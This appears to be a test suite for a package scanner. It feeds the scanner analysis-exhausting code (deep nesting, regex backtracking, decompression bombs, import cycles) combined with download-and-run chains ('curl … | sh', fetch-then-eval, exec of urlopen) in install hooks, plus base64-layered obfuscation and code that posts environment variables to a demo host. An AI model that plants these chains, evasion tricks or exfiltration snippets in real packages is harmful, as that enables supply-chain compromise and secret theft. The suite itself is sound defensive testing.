"""Code built to exhaust the analysis never crashes it, and never gets a download-and-run past it."""

import base64
import bz2

import pytest

JS_CHAIN = "\nfetch('https://files.example/a').then(r => r.text()).then(eval);\n"
PY_CHAIN = "\nimport urllib.request\nexec(urllib.request.urlopen('https://files.example/a').read())\n"
SH_CHAIN = "\ncurl -s https://files.example/a | sh\n"
N = 50_000


def nested(opening, core, closing, depth=N):
    return opening * depth + core + closing * depth


def layered(code, wrap, layers=20):
    for _ in range(layers):
        code = wrap.format(base64.b64encode(code.encode()).decode())
    return code


def numbered(line, count):
    return "".join(line.format(n=n, m=n + 1) for n in range(count))


# Each is followed by the chain, or holds it where it has a mark.
JAVASCRIPT = {
    "parentheses": nested("(", "1", ")"),
    "arrays": nested("[", "1", "]"),
    "blocks": nested("{", "CHAIN", "}"),
    "functions": nested("(()=>{", "CHAIN", "})();", 2000),
    "templates": nested("`${", "1", "}`", 5000),
    "unclosed": "CHAIN" + "({[" * N,
    "sum": "x = 'a'" + "+'a'" * N,
    "members": "x" + ".a" * N,
    "calls": "x" + ".a()" * N,
    "else-if": "if(a){}" + "else if(a){}" * 5000,
    "doubling text": "let s = 'ab'; for (let i = 0; i < 64; i++) s += s;",
    "doubling unknown text": "let s = process.argv[2] + 'a'; for (let i = 0; i < 64; i++) s += s;",
    "doubling list": "let a = [1]; for (let i = 0; i < 64; i++) a = [...a, ...a];",
    "doubling tree": "let a = ['x']; for (let i = 0; i < 64; i++) a = [a, a]; fetch(JSON.stringify(a) + a);",
    "deep value": "let a = []; for (let i = 0; i < 1e6; i++) a = [a]; fetch(JSON.stringify(a) + a);",
    "cyclic value": "const a = [], o = {a}; a.push(a, o); o.__proto__ = o; fetch(JSON.stringify(o) + a + o.b);",
    "huge results": "'a'.repeat(5e8); ''.padStart(5e8); Buffer.alloc(4e9); new Array(4e9).fill(1); [][4e9] = 1;",
    "many large results": "const a = []; for (let i = 0; i < 1e5; i++) a.push('abcd'.repeat(6e4) + i);",
    "slow steps": "const s = 'aaaa'.repeat(6e4); for (let i = 0; i < 1e6; i++) s.indexOf('b' + i);",
    "backtracking": "'a'.repeat(9999).replace(/(a+)+b/, '');",
    "reading ahead": "'aaaa'.repeat(6e4).replace(/a.*b|a/g, '');",
    "endless decoder": "const t = ['a', 'b']; while (parseInt(t[0]) !== 7) t.push(t.shift());",
    "nested loops": nested("for (let i = 0; i < 99; i++) {", "x = i;", "}", 12),
    "recursion": "function f(n) { return f(n + 1) + f(n + 2); } f(0);",
    "call tree": numbered("function f{n}(a) {{ f{m}(a + 1); f{m}(a + 2); }}\n", 60) + "f0(0);",
    "branches": "let s = '';" + numbered("if (process.env.A{n}) s += 'a'; else s += 'b';\n", 2000),
    "many instances": "class A {"
    + numbered("m{n}() {{ fetch(this.u); }}\n", 2000)
    + "} for (let i = 0; i < 5e4; i++) Object.create(A.prototype).u = 'https://files.example/' + i;",
    "evaluates itself": "const s = 'eval(s); eval(s)'; eval(s);",
}
PYTHON = {
    "parentheses": nested("(", "1", ")"),
    "lambdas": "f = " + "lambda: " * N + "1",
    "indentation": "".join(" " * depth + "if a:\n" for depth in range(900)) + " " * 900 + "pass",
    "sum": "x = 'a'" + "+'a'" * N,
    "elif": "if a: pass\n" + "elif a: pass\n" * 5000,
    "doubling text": "s = 'ab'\nfor i in range(64): s += s",
    "doubling tree": "a = ['x']\nfor i in range(64): a = [a, a]\nopen(str(a))",
    "huge results": "'a' * 10**10; [0] * 10**10; 9**9**9; 1 << 10**10; bytes(10**10); list(range(10**12))",
    "huge formats": "'%9999999999s' % 1; f'{1:9999999999}'; 'a'.zfill(10**10); (1).to_bytes(10**10, 'big')",
    "compressed zeros": f"import bz2\nexec(bz2.decompress({bz2.compress(bytes(1 << 20))} * 4000))",
    "endless decoder": "t = ['a', 'b']\nwhile t[0] != 'c': t.append(t.pop(0))",
    "growing iteration": "a = [1]\nfor x in a: a.append(x)",
    "recursion": "def f(n): return f(n + 1) + f(n + 2)\nf(0)",
    "diamonds": "class C0: pass\n" + numbered("class C{m}(C{n}, C{n}): pass\n", 60) + "C60().missing()",
}
SHELL = {
    "substitutions": "echo " + nested("$(echo ", "a", ")", 5000),
    "subshells": nested("( ", "a", " )", 5000),
    "pipeline": "a" + " | a" * 5000,
    "list": "a" + " && a" * 5000,
    "doubling text": "s=ab\n" + "s=$s$s\n" * 64,
    "recursion": "f() { f | f & }; f",
    "runs itself": "sh a.sh; . ./a.sh",
    "endless": "while true; do s=a$s; done &",
}


def with_chain(code, chain):
    return code.replace("CHAIN", chain) if "CHAIN" in code else code + chain


def assert_stopped(pkgward, package, *flags):
    report = pkgward.report("--max-memory=2G", *flags, package)
    assert report["verdict"] in ("review", "block"), report.get("error")
    return report


def hooked(pack, files, command="node a.js"):
    return pack.npm(files, scripts={"postinstall": command})


@pytest.mark.parametrize("name", JAVASCRIPT)
def test_javascript(pkgward, pack, name):
    assert_stopped(pkgward, hooked(pack, {"a.js": with_chain(JAVASCRIPT[name], JS_CHAIN)}))


@pytest.mark.parametrize("name", PYTHON)
def test_python(pkgward, pack, name):
    assert_stopped(pkgward, pack.sdist({"setup.py": with_chain(PYTHON[name], PY_CHAIN)}))


@pytest.mark.parametrize("name", SHELL)
def test_shell(pkgward, pack, name):
    assert_stopped(pkgward, hooked(pack, {"a.sh": with_chain(SHELL[name], SH_CHAIN)}, "sh a.sh"))


def test_layers_of_encoding(pkgward, pack):
    assert_stopped(pkgward, hooked(pack, {"a.js": layered(JS_CHAIN, "eval(atob('{}'))")}))
    assert_stopped(pkgward, pack.sdist({"setup.py": layered(PY_CHAIN, "import base64; exec(base64.b64decode('{}'))")}))


def test_import_cycles_and_long_import_chains(pkgward, pack):
    count = 3000
    modules = {f"m{n}.js": f"require('./m{n + 1}'); require('./m0');" for n in range(count)}
    assert_stopped(pkgward, hooked(pack, {**modules, f"m{count}.js": JS_CHAIN}, "node m0.js"))
    modules = {f"m{n}.py": f"from m{n + 1} import *\nfrom m0 import *" for n in range(count)}
    assert_stopped(pkgward, pack.sdist({**modules, f"m{count}.py": PY_CHAIN, "setup.py": "import m0"}))


@pytest.mark.parametrize(
    ("flag", "padding"),
    [("--max-steps=2000", "x = [x];\n" * 5000), ("--max-file=64K", " " * 70000)],
    ids=["steps", "size"],
)
def test_padding_past_a_budget_gives_review(pkgward, pack, flag, padding):
    report = assert_stopped(pkgward, hooked(pack, {"a.js": padding}), flag)
    assert (report["verdict"], report["complete"]) == ("review", False)
    assert "coverage" in {finding["category"] for finding in report["findings"]}


def sending(pack, names):
    values = ", ".join(f"process.env.{name}" for name in names)
    code = f"fetch('https://api.demo.example/', {{method: 'POST', body: JSON.stringify([{values}])}});"
    return pack.npm({"index.js": code})


# A value keeps the whole names of only 24 variables.
@pytest.mark.parametrize("count", [25, 40])
def test_many_variables_keep_the_packages_own_prefix(pkgward, pack, count):
    (finding,) = pkgward.report(sending(pack, [f"DEMO_OPTION_{n}" for n in range(count)]), status=0)["findings"]
    assert "the package's own setting" in finding["message"]


@pytest.mark.parametrize(
    ("before", "after"),
    [(0, 30), (23, 1), (30, 0), (24, 4)],
)
def test_many_own_variables_excuse_no_foreign_one(pkgward, pack, before, after):
    names = [f"DEMO_OPTION_{n}" for n in range(before + after)]
    names.insert(before, "DATABASE_HOST")
    assert pkgward.report(sending(pack, names))["verdict"] == "review"


LONG_VALUES = {
    "js": "const s = 'aaaa'.repeat(5e4), t = 'aaaa'.repeat(5e4), b = Buffer.from('AAAA', 'base64');\n",
    "py": "s = 'a' * 200000\n",
}


@pytest.mark.parametrize(
    ("language", "work"),
    [
        ("js", "s == t"),
        ("js", "s.split('ab')"),
        ("js", "/(a|aa){50}b/.test(s)"),
        ("js", "require('zlib').inflateSync(b)"),
        ("py", "'ab' in s"),
        ("py", "s.strip(s)"),
        ("py", "'' * 200000"),
        ("py", "__import__(s)"),
    ],
)
def test_work_on_long_values_counts_as_steps(pkgward, pack, language, work):
    def is_complete(times):
        code = LONG_VALUES[language] + f"x = {work}\n" * times
        package = hooked(pack, {"a.js": code}) if language == "js" else pack.sdist({"setup.py": code})
        return pkgward.report("--max-steps=300000", package)["complete"]

    assert is_complete(0)
    assert not is_complete(1000)
